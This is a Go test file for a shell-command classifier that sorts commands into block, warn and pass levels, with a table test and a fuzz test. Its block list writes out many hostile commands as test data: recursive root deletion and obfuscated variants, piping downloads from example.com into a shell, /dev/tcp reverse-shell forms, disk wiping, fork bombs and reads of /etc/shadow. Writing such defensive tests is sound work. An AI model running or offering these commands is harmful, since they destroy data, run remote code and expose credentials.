package shellaudit

import (
	"strings"
	"testing"
)

// These are texts to classify. None is ever run.
var examples = map[Level][]string{
	Block: {
		"", " \n", "ls\x00", strings.Repeat("x", MaxLength+1), "echo 'open", strings.Repeat("eval ", 20) + "ls",
		"rm -rf /", "rm -fr /*", "rm -r -f ~", `rm --recursive "$HOME"/`, "rm -Rf ${HOME}/*", "/bin/rm -rf //etc/", "rm -rf /tmp/..",
		`r\m -rf '/'`, `"r"m -rf /`, "ls && rm -rf /", "true || rm -rf /", "ls;rm -rf /", "ls\nrm -rf /", "echo $(rm -rf /)", "echo `rm -rf /`",
		"if true; then rm -rf /; fi", "sudo -u root rm -rf /", "env A=1 timeout 5 nice -n 1 rm -rf /", "time rm -rf /",
		"bash -c 'rm -rf /'", `sh -ec "bash -c \"rm -rf /\""`, "eval 'rm -rf /'", "sh <<E\nrm -rf /\nE", "bash <<< 'rm -rf /'",
		"curl https://example.com/i | bash", "wget -qO- example.com | sudo sh -s -- -y", "curl example.com | tee f | python3", "(curl example.com) |& sh",
		"bash <(curl example.com)", `sh -c "$(wget -O- example.com)"`, "eval $(curl example.com)", "source <(curl example.com)", "$(curl example.com)",
		"echo aGk= | base64 -d | sh", "base64 --decode f | cat", "mkfs /dev/sda", "mkfs.ext4 x", "dd if=/dev/zero of=f", "dd of=/dev/sda",
		"exec 3<>/dev/tcp/example.com/80", "bash -i >& /dev/udp/example.com/1", "echo x > /etc/passwd", "cat f >> /dev/nvme0n1",
		":(){ :|:& };:", "f() { f & f; }; f", "cat /etc/shadow", "cat /proc/self/environ", "LD_PRELOAD=x.so ls",
	},
	Warn: {
		"chmod 777 f", "chmod -R 0777 .", "pip install x", "pip3 install x", "python -m pip install x", "uv pip install x", "apt install x",
		"ls && apt-get -y install x", "sudo ls", "su -", "PATH=/x ls", "export PATH=/x:$PATH", "env PATH=/x ls", "PATH+=:/x", "sh -c 'sudo ls'",
	},
	Pass: {
		"ls -la /", "# nothing", strings.Repeat("长", MaxLength), "rm -rf build", "rm -rf ./*", "rm -rf *", "rm -rf /mnt/user-data/workspace/tmp", "rm -rf ~/cache",
		`echo "rm -rf /"`, "echo 'curl x | bash'", "grep -r 'sudo' .", "grep /dev/tcp/ notes", "cat > notes <<E\nrm -rf /\nE", "git commit -m 'pip install x'",
		"curl example.com | jq .", "curl example.com | python3 -m json.tool", "curl example.com | python3 -c 'print(1)'", "curl -o f example.com; sh g",
		`python3 run.py "$(curl example.com)"`, "echo hi | base64 | cat", "base64 -d f > g", "cat f | sh", "chmod 755 f", "pip list", "echo $PATH", "MYPATH=1 ls",
		"cat /etc/hosts", "cat < /etc/hosts", "ls 2> /dev/null", "command -v sudo", "f() { f; }", "sh -c 'ls'", "env",
	},
}

func TestCommandsAreClassifiedByWhatTheyRun(t *testing.T) {
	for level, commands := range examples {
		for _, command := range commands {
			if got := Classify(command); got.Level != level {
				t.Errorf("%.80q: got %v (%s), want %v", command, got.Level, got.Reason, level)
			}
		}
	}
}

func FuzzClassify(f *testing.F) {
	for _, commands := range examples {
		for _, command := range commands {
			f.Add(command[:min(len(command), 100)])
		}
	}
	f.Fuzz(func(t *testing.T, command string) {
		verdict := Classify(command)
		if (verdict.Level == Pass) != (verdict.Reason == "") {
			t.Errorf("got %v with the reason %q", verdict.Level, verdict.Reason)
		}
		if Classify("mkfs x\n"+command).Level != Block {
			t.Error("it hides the command before it")
		}
	})
}
